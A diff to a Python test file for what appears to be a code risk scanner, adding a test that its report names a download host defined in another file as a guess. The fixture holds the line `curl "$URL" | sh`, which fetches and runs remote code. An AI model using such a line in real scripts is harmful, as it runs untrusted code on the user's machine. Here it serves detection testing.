@@ -164,3 +164,8 @@ def test_surprise_rises_with_the_risk():
 def test_the_calibration_recovers_a_known_tail():
     fitted = calibrate(np.random.default_rng(0).exponential(2.0, 20_000).tolist())
     assert [fitted.surprise(x) for x in (2, 8, 20)] == pytest.approx([1, 4, 10], rel=0.1)
+
+
+def test_a_host_from_another_file_is_told_as_a_guess():
+    risk = risk_of(file("run.sh", 'curl "$URL" | sh'), file("app.py", f"HOME = '{URL}'"))
+    assert "from an unclear address, perhaps a.example.invalid" in risk.reasons[0]
